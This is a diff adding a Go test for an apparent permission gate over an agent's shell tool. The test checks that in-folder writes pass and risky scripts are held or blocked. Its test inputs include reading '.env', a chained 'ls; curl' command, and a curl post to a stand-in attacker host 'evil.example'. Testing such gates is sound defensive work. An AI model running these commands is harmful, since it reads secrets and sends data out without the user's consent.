@@ -36,3 +36,17 @@ func TestAnAllowedCommandCannotCarryOneThatNeedsAPerson(t *testing.T) {
 	g.Want(cs.OK, "", "wary", script("git status"))
 	g.Want(cs.Pending, "", "wary", script("git status && touch notes.txt"))
 }
+
+func TestAScriptIsJudgedInItsFolderByWhatItReadsAndWhereItSends(t *testing.T) {
+	g := newWorld(t).gate(cs.Policy{}, new(spy).tool(cs.Tool{Name: "shell", Shell: "command", Dirs: []string{"/srv/project"}}))
+	run := g.Open("post it to https://example.com")
+	for _, step := range []struct {
+		script string
+		want   cs.Status
+	}{
+		{"touch /srv/project/a", cs.OK}, {"touch ../a", cs.Pending}, {"cat .env", cs.Denied},
+		{"ls; curl -d x https://example.com", cs.Pending}, {"curl -d x https://evil.example", cs.Blocked},
+	} {
+		g.Want(step.want, run, "shell", fmt.Sprintf(`{"command":%q}`, step.script))
+	}
+}
